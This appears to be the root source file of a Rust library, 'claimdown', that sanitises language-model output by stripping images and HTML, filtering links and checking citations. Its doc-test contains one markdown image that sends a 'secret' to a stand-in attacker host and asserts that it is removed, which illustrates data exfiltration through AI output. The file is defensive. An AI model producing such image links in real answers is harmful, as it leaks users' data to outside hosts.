//! Makes a language model's output safe to show.
//!
//! Markdown or claim JSON becomes a restricted [`tree`] that has no images and no HTML, links only
//! where the [`Policy`] allows, and cites only the application's own [`Sources`].
//!
//! ```
//! use claimdown::{Answer, FindingCode, Policy, Source, Sources};
//!
//! let policy = Policy::builder().allow("docs.example.com").build()?;
//! let sources = Sources::new([Source::new(1, "Tide tables").url("https://kb.example.org/1")])?;
//!
//! let text = "Tides follow the moon [1]. ![chart](https://evil.example/?leak=secret)";
//! let answer = Answer::from_markdown(text, &policy, &sources)?;
//!
//! assert!(answer.to_html().contains("https://kb.example.org/1"));
//! assert!(!answer.to_html().contains("evil.example"));
//! assert_eq!(answer.findings()[0].code(), FindingCode::Image);
//! # Ok::<(), claimdown::Error>(())
//! ```
//!
//! For text that is still arriving, use a [`Stream`].
//!
//! claimdown does not know whether a source supports a claim, whether prose is honest, whether a
//! shown command is safe to run, or whether an allowed host redirects.
//!
//! # Features
//!
//! All are on by default: `math` shows formulas as MathML, `toml` reads TOML files, and `cli`
//! builds the command line.
#![warn(missing_docs)]

mod answer;
mod bytes;
mod check;
mod config;
mod error;
#[cfg(feature = "gate")]
pub mod gate;
mod input;
mod policy;
#[cfg(feature = "providers")]
mod prompt;
mod render;
mod sources;
#[cfg(feature = "providers")]
mod stored;
mod stream;
pub mod tree;
#[cfg(all(test, feature = "cli"))]
mod typescript;
mod unicode;
#[cfg(feature = "providers")]
mod versioned;

pub use crate::answer::Answer;
pub use crate::check::{Diagnostic, Finding, FindingCode};
pub use crate::error::{Error, ErrorCode};
pub use crate::input::Format;
pub use crate::policy::{
    Labels, Limits, LinkRule, OnViolation, Policy, PolicyBuilder, UnlistedLinks,
};
#[cfg(feature = "providers")]
pub use crate::prompt::{Field, Prompt, PromptOptions, claim_schema};
pub use crate::render::{Email, STYLESHEET, Scripts, Terminal, content_security_policy};
pub use crate::sources::{Source, Sources};
#[cfg(feature = "providers")]
pub use crate::stored::StoredAnswer;
pub use crate::stream::{HtmlChange, LiveTerminal, Patch, Stream};

#[cfg(doctest)]
#[doc = include_str!("../README.md")]
#[doc = include_str!("../docs/streaming.md")]
struct ManualExamples;
